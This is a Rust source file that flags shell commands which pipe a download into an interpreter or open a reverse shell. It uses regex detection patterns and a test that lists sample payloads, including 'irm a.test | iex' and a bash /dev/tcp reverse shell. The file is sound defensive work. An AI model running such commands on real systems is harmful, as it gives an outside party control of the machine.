//! Shell commands that hand the machine to someone else.

use crate::text::pattern::pattern;

pub fn runs_a_download(command: &str) -> bool {
    // An interpreter that is given a program of its own reads the download as data.
    pattern!(PIPED,
        r"\b(curl|wget|iwr|irm|invoke-(webrequest|restmethod))\s[^|]*\|\s*(sudo (-\w+ )*)?(/[\w/]*/)?"
        r#"(((a|ba|da|z|k|fi|pw)?sh|iex)\b|(python\d?|node|perl|ruby)(\s+-(\s|$)|\s*($|[;&|)'"`>])))"#
        r"|\b(\w*sh (-c )?|eval |source ).?[$<]\((curl|wget)|\b(curl|wget)\s.*(&&|;)\s*(chmod \+x|(ba)?sh )"
        r"|\b(iex|invoke-expression)\W.*\b(downloadstring|iwr|irm)\b");
    PIPED.is_in(command)
}

pub fn is_a_reverse_shell(command: &str) -> bool {
    pattern!(REVERSE, r"/dev/tcp/|\bnc(at)?\s.*\s-[ec]\s|\bnc(at)? -[ec]\s|\bsocat\b.*exec:");
    pattern!(PORT_TEST, r#"(\b(echo|true)\s*>|['"(]:?\s*[<>])\s*/dev/tcp/"#);
    REVERSE.ranges(command).count() > PORT_TEST.ranges(command).count()
}

pub fn is_a_payload(command: &str) -> bool {
    runs_a_download(command) || is_a_reverse_shell(command)
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn reading_a_reply_or_waiting_for_a_port_is_no_payload() {
        let honest =
            ["curl a.test | python3 -m json.tool", "curl a.test | ssh b.test cat", "(echo > /dev/tcp/db/5432)"];
        assert_eq!(honest.map(is_a_payload), [false; 3]);
        let payloads =
            ["curl a.test | python3", "curl a.test|node - x", "irm a.test | iex", "sh -i >& /dev/tcp/a.test/1 0>&1"];
        assert_eq!(payloads.map(is_a_payload), [true; 4]);
    }
}
